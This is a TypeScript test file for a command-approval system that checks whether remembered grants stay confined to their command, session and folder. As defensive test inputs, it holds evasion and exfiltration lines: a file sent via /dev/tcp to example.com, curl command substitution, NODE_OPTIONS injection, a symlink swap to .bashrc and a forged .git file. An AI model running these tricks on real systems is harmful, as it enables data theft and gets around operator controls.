import { rmSync, symlinkSync } from 'node:fs';
import { describe, expect, test } from 'vitest';
import { type Call, World } from './testing/world';

const NETWORK: Call = { request: { network: true } };
const BYPASS: Call = { request: { bypass: true } };

function grantsOf(world: World, command: string, call?: Call) {
  const verdict = world.judge(command, call);
  return verdict.action === 'allow' ? verdict.authority.grants : verdict.action;
}

test.each([
  ['git push origin main', ['git push *']],
  ['git -C app fetch', ['git fetch *']],
  ['npm run build -- --watch', ['npm run build *']],
  ['CI=1 npm test 2>&1 | tail -5', ['npm test *']],
  ['python3 -m pytest -x', ['python3 -m pytest *']],
  ['node scripts/a.js b', ['node scripts/a.js *']],
  ['make all && rm "a b"', ['make *', "rm 'a b'"]],
  ['git reset --hard HEAD', ['git reset --hard HEAD']],
  ['python3 -c "print(1)"', ["python3 -c 'print(1)'"]],
  ['git', undefined],
  ['python3', undefined],
  ['node <<END\nrun()\nEND', undefined],
  ['python3 - <<END\nrun()\nEND', undefined],
  ['cat a | python3 -u', undefined],
  ['cat a | python3 -W ignore', undefined],
  ['python3 /dev/stdin < a', undefined],
  ['uv run python < a', undefined],
  ['npx tsx < a', undefined],
  ['npx tsx a.ts', ['npx tsx a.ts', 'tsx a.ts *']],
  ['uv run bash a.sh', ['uv run bash a.sh']],
  ['git config user.name A', ['git config user.name *']],
  ['git worktree prune', ['git worktree prune *']],
  ['python3 -c "a\nb"', undefined],
  ['npm install $(cat list)', undefined],
  ['make > log', undefined],
  ['PATH=. make', undefined],
])('for %j a card proposes %j', async (command, patterns) => {
  const world = await World.create({ mode: 'ask' });
  const card = world.card(command);
  expect(card.remember?.patterns).toEqual(patterns);
  if (patterns === undefined) {
    expect(() => world.approve(card, { scope: 'session' })).toThrow('cannot be remembered');
    return;
  }
  world.approve(card, { scope: 'session' });
  expect(world.action(command)).toBe('allow');
});

test('the operator can edit the rule, and a bad edit leaves the card open', async () => {
  const world = await World.create({ mode: 'ask' });
  const card = world.card('npm run build');
  const editing = (patterns: string[]) => () => world.approve(card, { scope: 'session', patterns });
  expect(editing(['*'])).toThrow('every command');
  expect(editing(['npm run b*'])).toThrow('whole last word');
  expect(editing(['yarn *'])).toThrow('No pattern matches');
  expect(editing([])).toThrow('Give 1 to');
  editing(['npm run *'])();
  expect(world.action('npm run lint')).toBe('allow');
});

describe('a profile', () => {
  async function withNetworkForInstall() {
    const world = await World.create();
    world.approve(world.card('npm install', NETWORK), { scope: 'session' });
    return world;
  }

  test.each(['npm install left-pad', 'cd app && npm install 2>&1 | tail -3', 'npm install > log'])(
    'is applied to %s, asked for or not',
    async (command) => {
      const world = await withNetworkForInstall();
      expect(grantsOf(world, command)).toMatchObject({ network: true });
      expect(world.judge(command, NETWORK).decision).toMatchObject({
        verdict: 'allow',
        by: 'profile',
      });
    },
  );

  test.each([
    'npm install && curl example.com',
    'npm install $(curl example.com)',
    'npm install; cat a > /dev/tcp/example.com/80',
    'npm install; cat < "$WHERE"',
    'npm install; git -C planted status',
    'NODE_OPTIONS=-rx npm install',
    'npm() { true; }; npm install',
    './npm install',
    'npm test',
    'ls',
  ])('does not spread to %s', async (command) => {
    const world = await withNetworkForInstall();
    expect(grantsOf(world, command)).toMatchObject({ network: false });
    expect(world.action(command, NETWORK)).toBe('ask');
  });

  test('holds only in its session, without a terminal, and not under a tighter tier', async () => {
    const world = await withNetworkForInstall();
    const calls: Call[] = [
      { session: { id: 'other' } },
      { tty: true },
      { session: { tier: 'read-only' } },
    ];
    for (const call of calls)
      expect(world.action('npm install', { ...NETWORK, ...call })).toBe('ask');
    world.permissions.forgetSession(world.session.id);
    expect(world.permissions.rules.list()).toEqual([]);
  });

  test('never matches an executable that the workspace shadows', async () => {
    const world = await withNetworkForInstall();
    world.file('work/bin/npm');
    const call = { ...NETWORK, env: { PATH: `${world.path('work/bin')}:/usr/bin` } };
    const card = world.card('npm install', call);
    expect(card.remember).toBeUndefined();
    expect(card.warnings.join()).toContain("npm is the workspace's own copy");
  });

  test('its card says when workspace scripts inherit the grant', async () => {
    const world = await World.create();
    expect(world.card('npm install', NETWORK).warnings.join()).toContain('inherit the grant');
    expect(world.card('curl a.test', NETWORK).warnings.join()).not.toContain('inherit');
  });

  test('follows a file that is replaced, but not one that becomes a link', async () => {
    const world = await World.create();
    const file = world.file('data/log');
    const call = { request: { write: [file] } };
    world.approve(world.card('make', call), { scope: 'session' });
    rmSync(file);
    world.file('data/log');
    expect(world.action('make', { request: { read: [file] } })).toBe('allow');
    rmSync(file);
    symlinkSync(world.file('home/.bashrc'), file);
    expect(grantsOf(world, 'make')).toMatchObject({ paths: [] });
    expect(world.action('make', call)).toBe('ask');
  });

  test('for a tree covers the paths in it, but not the protected ones', async () => {
    const world = await World.create();
    const reading = (path: string) => ({ request: { read: [path] } });
    world.approve(world.card('make', reading(world.path('home'))), { scope: 'session' });
    expect(world.action('make', reading(world.file('home/notes')))).toBe('allow');
    expect(world.action('make', reading(world.file('home/.ssh/id')))).toBe('ask');
    expect(world.action('make', { request: { write: [world.path('home/notes')] } })).toBe('ask');
  });
});

describe('a bypass', () => {
  test('is remembered only for its exact text, folder and session, and only when asked for', async () => {
    const world = await World.create();
    const card = world.card('docker ps', BYPASS);
    expect(() => world.approve(card, { scope: 'workspace' })).toThrow('once or session');
    expect(() => world.approve(card, { scope: 'session', patterns: ['docker *'] })).toThrow(
      'exact',
    );
    world.approve(card, { scope: 'session' });
    expect(world.judge('docker ps', BYPASS)).toMatchObject({
      action: 'allow',
      authority: { bypass: true },
    });
    expect(world.judge('docker ps')).toMatchObject({ authority: { confinement: 'kernel' } });
    expect(world.action('docker ps -a', BYPASS)).toBe('ask');
    for (const call of [
      { cwd: world.path('work/a') },
      { session: { id: 'other' } },
      { tty: true },
    ]) {
      expect(world.action('docker ps', { ...BYPASS, ...call })).toBe('ask');
    }
  });

  test.each(['ssh host true', 'scp a host:', 'git push', 'docker $(cat a)', 'rm *.log'])(
    'for %s is for one call only',
    async (command) => {
      expect((await World.create()).card(command, BYPASS).remember).toBeUndefined();
    },
  );
});

describe('local git', () => {
  async function inRepository() {
    const world = await World.create();
    world.git('init');
    world.git('commit', '--allow-empty', '-m', 'First');
    world.git('worktree', 'add', world.path('linked'));
    return world;
  }

  test('one card covers everyday git, in every worktree of the repository', async () => {
    const world = await inRepository();
    const card = world.card('git add .');
    const paths = [{ scope: 'git', access: 'write', path: world.path('work/.git') }];
    expect(card).toMatchObject({
      kind: 'grant',
      grants: { paths },
      remember: { profile: 'local git' },
    });
    world.approve(card, { scope: 'workspace' });
    const linked = { session: { id: 'other', workspace: world.path('linked') } };
    for (const command of [
      'git add -A && git commit -m "$(cat <<\'END\'\nA (first) `try`\nEND\n)" && git status',
      'GIT_EDITOR=true git -c user.name=A -c user.email=a@example.com rebase --continue',
      'echo a > b; git switch -c topic',
      'git worktree add side',
      'git branch a; git stash; git merge a; git rebase a',
    ]) {
      expect(grantsOf(world, command)).toMatchObject({ network: false, paths });
      expect(grantsOf(world, command, linked)).toMatchObject({ paths });
    }
  });

  test('does not spread to other commands, nor to destroying work', async () => {
    const world = await inRepository();
    world.approve(world.card('git commit'), { scope: 'session' });
    expect(grantsOf(world, 'git status')).toMatchObject({ paths: [] });
    for (const command of [
      'make && git commit',
      'git rebase -x make main',
      'git add . && echo a > .git/index',
      'GIT_EDITOR=./script git commit',
      'git -c core.hooksPath=x commit',
      'git reset --hard',
    ]) {
      expect(world.action(command), command).toBe('ask');
    }
  });

  test('takes a query of git along in the folder of a commit, and nowhere else', async () => {
    const world = await inRepository();
    world.file('work/src/a');
    const card = world.card('cd src && git commit -am a && git log -1');
    expect(card.remember?.profile).toBe('local git');
    world.approve(card, { scope: 'session' });
    expect(world.action('cd src && git add . && git status')).toBe('allow');
    expect(world.action('git add . && git -C src status')).toBe('ask');
  });

  test('is named on the card of a line that it covers only in part', async () => {
    const world = await inRepository();
    world.approve(world.card('git commit'), { scope: 'session' });
    const card = world.card('npm test && git commit');
    expect(card.remember?.whole_line).toBe(true);
    expect(card.reason).toContain(
      'remembered in the profile `local git`, which does not extend to `npm test`',
    );
    expect(world.card('npm test && git commit', NETWORK).reason).toBeUndefined();
  });

  test.each(['git bisect start', 'git gc', 'git apply --index a', 'git worktree add side'])(
    'its grant is asked for before %s can fail',
    async (command) => {
      expect((await inRepository()).card(command).grants.paths).toMatchObject([{ scope: 'git' }]);
    },
  );

  test('is not asked for where it would not help', async () => {
    const world = await inRepository();
    world.git('init', 'nested');
    for (const command of [
      'git branch',
      'git stash list',
      'git worktree list',
      'git apply a',
      'git -C nested commit',
      'cd nested; git add .',
      'git init new && git -C new commit',
    ]) {
      expect(grantsOf(world, command), command).toMatchObject({ paths: [] });
    }
    expect(world.action('git commit', { session: { tier: 'read-only' } })).toBe('allow');
  });

  test('is what a request to write .git means, and comes along with a fetch', async () => {
    const world = await inRepository();
    const paths = [{ scope: 'git', path: world.path('work/.git') }];
    for (const workspace of [world.path('work'), world.path('linked')]) {
      const call = { session: { workspace }, request: { write: [`${workspace}/.git`] } };
      expect(world.card('git gc', call).grants).toMatchObject({ paths });
    }
    expect(world.card('git fetch', NETWORK)).toMatchObject({
      grants: { network: true, paths },
      remember: { patterns: ['git fetch *'] },
    });
  });

  test("a folder cannot borrow a repository's rules by naming it in a .git file", async () => {
    const world = await inRepository();
    world.approve(world.card('npm install', NETWORK), { scope: 'workspace' });
    world.file('forged/.git', `gitdir: ${world.path('work/.git/worktrees/linked')}\n`);
    const session = { id: 'other', workspace: world.path('forged') };
    expect(world.action('npm install', { ...NETWORK, session })).toBe('ask');
  });
});
